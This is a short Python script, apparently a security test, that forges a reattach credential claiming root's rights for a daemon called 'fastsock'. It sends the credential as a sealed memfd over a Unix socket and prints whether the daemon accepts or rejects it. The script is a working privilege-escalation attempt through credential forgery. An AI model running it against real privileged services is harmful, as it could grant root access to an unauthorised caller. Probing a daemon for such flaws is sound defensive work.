"""Makes a reattach credential with root's rights, shows it to the daemon, and prints the answer."""

import errno
import fcntl
import os
import socket
import struct

RETURN = 11

forged = os.memfd_create("pass", os.MFD_ALLOW_SEALING)
os.write(forged, b"fastsock pass 1\n" + struct.pack("QQII64s", 1, 0, 0, 0, b"a"))
seals = fcntl.F_SEAL_WRITE | fcntl.F_SEAL_SHRINK | fcntl.F_SEAL_GROW
fcntl.fcntl(forged, fcntl.F_ADD_SEALS, seals)


def ask(version):
    with socket.socket(socket.AF_UNIX, socket.SOCK_SEQPACKET) as control:
        control.connect(os.environ["FASTSOCK_DIR"] + "/return.sock")
        socket.send_fds(control, [struct.pack("II", version, RETURN)], [forged])
        return struct.unpack_from("II", control.recv(1 << 16))


version, _ = ask(0)
print(errno.errorcode.get(ask(version)[1], "OK"))
